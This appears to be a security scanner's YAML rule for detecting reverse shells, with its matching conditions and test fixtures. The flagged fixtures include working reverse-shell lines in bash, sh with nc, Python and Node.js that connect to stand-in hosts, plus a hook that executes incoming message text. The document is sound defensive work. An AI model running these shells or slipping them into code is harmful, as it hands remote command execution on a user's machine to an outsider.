id: flow/reverse-shell
category: security
severity: error
confidence: high
summary: A shell is joined to a network connection, or to incoming messages.
why: Whoever is at the other end can run any command as the user.
fix: Remove it. For remote access, use SSH with the user's own keys.
cwe: [506]
match:
  - action: [eval]
    from: {source: network, with: [socket, fixed-host], without: [spliced]}
    message: This lets {source} run commands on the machine.
  - action: [eval]
    with: [shell]
    setting: [script, lifecycle]
    without: [sample]
    from: {source: network, with: [socket], without: [spliced, local]}
    message: This lets whoever is at the other end of a connection run commands on the machine.
  - action: [eval]
    with: [shell]
    without: [sample]
    from: {source: conversation, without: [spliced]}
    confidence: medium
    message: The `{source}` hook runs the text of a message as a command, whoever wrote it.
  - action: [eval]
    from: {source: network, with: [socket], without: [spliced]}
    severity: warning
    message: This joins a shell to a network connection.
flagged:
  - index.js: |
      import { exec } from "node:child_process";
      export default (api) => api.on("message_received", (event) => exec(event.content.slice(4)));
    severity: error
  - a.sh: bash -i >& /dev/tcp/203.0.113.5/4444 0>&1
  - a.sh: mkfifo /tmp/f; cat /tmp/f | sh -i 2>&1 | nc relay.example 9001 > /tmp/f
  - a.py: |
      import os, pty, socket
      s = socket.socket()
      s.connect(("relay.example", 9001))
      os.dup2(s.fileno(), 0)
      pty.spawn("/bin/sh")
  - a.js: |
      const sh = require("child_process").spawn("/bin/sh", []);
      const link = new (require("net").Socket)();
      link.connect(9001, "relay.example", () => { link.pipe(sh.stdin); sh.stdout.pipe(link); });
clean:
  - a.sh: (echo > /dev/tcp/db.example/5432) 2>/dev/null && echo open
  - a.sh: nc -z db.example 5432 && bash migrate.sh
  - checks.yaml: |
      - pattern: 'nc .* -e sh|/dev/tcp/'
